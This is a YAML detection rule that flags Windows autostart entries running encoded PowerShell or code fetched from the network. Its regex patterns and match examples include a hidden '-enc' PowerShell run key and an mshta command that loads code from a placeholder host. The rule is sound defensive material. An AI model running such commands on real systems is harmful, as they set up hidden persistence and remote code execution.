title: Autostart runs encoded or fetched code
id: '4aac32ea-17d9-5869-a06a-e82cded1e57e'
status: experimental
description: The command holds its code in encoded form or fetches it from the network, so that no script is left on disk.
author: Probative
tags:
  - attack.persistence
  - attack.t1547.001
  - attack.t1059.001
logsource:
  product: probative
  category: autostart
detection:
  selection:
    - Command|re|i: '\b(powershell|pwsh)\b.*\s[-/]e[a-z]*\s+"?[a-z0-9+/]{40}'
    - Command|re|i: '\b(iex|invoke-expression)\b.*(frombase64string|downloadstring)|(frombase64string|downloadstring).*\b(iex|invoke-expression)\b'
    - Command|re|i: '\bmshta(\.exe)?"?\s+"?(https?:|javascript:|about:)|\bregsvr32\b.*[-/]i:\s*"?https?:|\brundll32(\.exe)?"?\s+"?javascript:'
  condition: selection
falsepositives:
  - A management agent that passes its script encoded
level: high
narrative: 'The {Location} entry {Name} is set to run {Command}.'
examples:
  match:
    - Artifact: autostart
      Location: Run
      Name: Sync
      Command: powershell.exe -w hidden -enc VwByAGkAdABlAC0ASABvAHMAdAAgAGUAeABhAG0AcABsAGUA
    - Artifact: autostart
      Location: Active Setup
      Name: '{1}'
      Command: 'mshta.exe https://a.example/x'
  no_match:
    - Artifact: autostart
      Location: Run
      Name: Map
      Command: 'powershell.exe -ExecutionPolicy Bypass -File C:\IT\map.ps1'
